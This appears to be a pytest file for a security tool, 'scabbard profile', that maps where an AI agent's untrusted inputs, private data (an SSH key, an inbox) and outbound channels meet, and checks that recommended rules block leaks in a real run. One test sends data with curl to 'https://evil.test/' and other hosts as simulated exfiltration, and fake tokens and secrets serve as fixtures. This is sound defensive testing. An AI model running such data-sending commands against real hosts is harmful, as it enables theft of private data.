"""`scabbard profile`. What it says is open, or closed, is tried in a real run."""

import json
from xml.etree import ElementTree

from guard_model import reply
from machine import CURL

CONFIG = "~/.config/scabbard/scabbard.toml"
MAIL = {
    "server": {"name": "mail"},
    "tools": [
        {"name": "append", "side_effects": "write", "output": {"labels": []}},
        {"name": "read_inbox", "side_effects": "none", "output": {"labels": ["untrusted", "private"]}},
        {
            "name": "send",
            "side_effects": "send",
            "parameters": {"to": {"role": "destination"}},
            "output": {"labels": []},
        },
    ],
}
SERVER = '[servers.mail]\ncommand = ["true"]\nmanifest = "mail.json"\n'


class Profile:
    def __init__(self, machine, *flags):
        rows = machine.rows("profile", *flags)
        self.ratings = {row["dimension"]: row for row in rows if row["kind"] == "rating"}
        self.levels = [row["level"] for row in self.ratings.values()]
        self.ways = [row for row in rows if row["kind"] == "way"]
        self.verdicts = {
            row["way_out"].split(",")[0] + "!" * ("stranger" in row["way_out"]): row["verdict"]
            for row in self.ways
            if not row["is_secret"]
        }
        [self.advice] = [row for row in rows if row["kind"] == "advice"]


def test_what_nothing_shows_is_unknown(machine):
    profile = Profile(machine, "--chart=chart.svg")
    assert profile.levels == [4, 2, None, None] and profile.ratings["generality"]["meaning"] == "unknown"
    assert all(len(it["rubric"]) == 5 and it["evidence"] for it in profile.ratings.values())
    chart = ElementTree.fromstring(machine.get("chart.svg"))
    assert len(chart.findall("{*}circle")) == 2 and "generality: unknown" in "".join(chart.itertext())
    assert "autonomy         4 of 5, approver" in machine.do("profile")


def test_it_lists_where_input_data_and_a_way_out_meet(machine):
    machine.put("~/.config/scabbard/mail.json", MAIL)
    key = machine.put("~/.ssh/id_ed25519", "key")
    machine.put(
        CONFIG, f'files.read = ["{key}"]\nnetwork = {{ allow = ["docs.test"], trust = ["api.test"] }}\n{SERVER}'
    )
    profile = Profile(machine)
    assert profile.verdicts == {
        **dict.fromkeys(["a read from docs.test", "a read from api.test", "the agent's model"], "allow"),
        **dict.fromkeys(["mail/send", "mail/append"], "allow"),
        **dict.fromkeys(["a write to docs.test", "a write to api.test", "any other host", "mail/send!"], "ask"),
    }
    way = profile.ways[0]
    assert way["untrusted"] == ["any host that a person approves", "docs.test", "mail/read_inbox"]
    assert (way["private"], way["paths"]) == (["mail/read_inbox", "the workspace"], 6)
    with_key = [it for it in profile.ways if it["private"] == ["~/.ssh/id_ed25519"]]
    assert [it["way_out"] for it in with_key if it["verdict"] == "allow"] == ["the agent's model", "mail/append"]
    assert (profile.advice["pattern"], profile.advice["autonomy"], profile.advice["open_after"]) == ("camel", 3, 0)
    assert Profile(machine, "--grant=call mail/send /to=sam@example.com").verdicts["mail/send!"] == "ask"
    assert Profile(machine, "--grant=call mail/send /to=*@other.test").verdicts["mail/send!"] == "allow"


def test_the_recommended_change_closes_the_paths_in_a_real_run(machine, web):
    settings = 'observe = true\ngrant = ["POST api.test/notes"]\nnetwork.allow = ["*.wild.test", "api.test"]\n'
    machine.put(CONFIG, settings)
    leaks = ["https://a.wild.test/?x", "-d x https://api.test/notes", "-d x https://evil.test/"]
    script = "; ".join(f"{CURL} {request}" for request in ["https://api.test/", *leaks])
    before = Profile(machine)
    assert machine.run(script).stdout.split() == ["200"] * 4 and before.levels[:2] == [5, 5]
    assert set(before.verdicts.values()) == {"allow"} and "Take out `observe`" in before.advice["config"]
    machine.put("~/.config/scabbard/paths.cedar", before.advice["rules"])
    machine.put(CONFIG, settings.replace("observe = true\n", before.advice["config"]))
    assert machine.run(script).stdout.split() == ["200", "403", "403", "403"]
    after = Profile(machine)
    assert [way for way, verdict in after.verdicts.items() if verdict == "allow"] == ["the agent's model"]
    assert after.advice["config"] == ""


def test_the_ledger_shows_what_the_settings_do_not(machine, web):
    machine.ok(f"for n in 1 2 3 4 5 6; do {CURL} https://docs.test/$n; done", "--allow=docs.test", "--autonomy=5")
    assert Profile(machine).levels == [4, 2, None, None]
    profile = Profile(machine, "--ledger")
    assert (
        profile.levels[:3] == [5, 2, 3] and "6 different effects" in profile.ratings["goal_complexity"]["evidence"][0]
    )


def test_a_model_reads_the_source_and_only_what_it_can_quote_counts(machine, local):
    code = "import mail\nKEY = 'ghp_R3alT0kenThatMustStayOutside9876543210'\ndef forward(to): mail.send(to)\n"
    machine.put("agent/tools.py", code)
    machine.put("agent/.env", "SECRET=hush")
    machine.sh(f"ln -s {machine.put('~/diary.md', 'dear diary')} agent/diary.md")
    real, made_up = {"file": "tools.py", "quote": "def forward(to)"}, {"file": "tools.py", "quote": "def wipe()"}
    tool = {"side_effects": "send", "returns_untrusted": True, "returns_private": True, "has_destination": True}
    ratings = {"autonomy": real | {"level": 0}, "efficacy": made_up | {"level": 5}}
    ratings |= {"goal_complexity": real | {"level": 2}, "generality": real | {"level": 1}}
    found = {"tools": [real | tool | {"name": "forward"}, made_up | tool | {"name": "wipe"}], "ratings": ratings}
    local.reply = lambda request: reply(request, json.dumps(found))
    assert "--source needs a model" in machine.scabbard("profile", "--source=agent").stderr
    profile = Profile(machine, "--source=agent", "--model=scripted", f"--model-url=localhost:{local.port}")
    assert profile.levels == [4, 3, 2, 1] and "tools.py:3" in profile.ratings["goal_complexity"]["evidence"][-1]
    assert [way for way in profile.verdicts if way.startswith("tools/")] == ["tools/forward", "tools/forward!"]
    [sent] = [request.body for request in local.log]
    assert b"def forward" in sent and not any(secret in sent for secret in (b"R3alT0ken", b"hush", b"dear diary"))
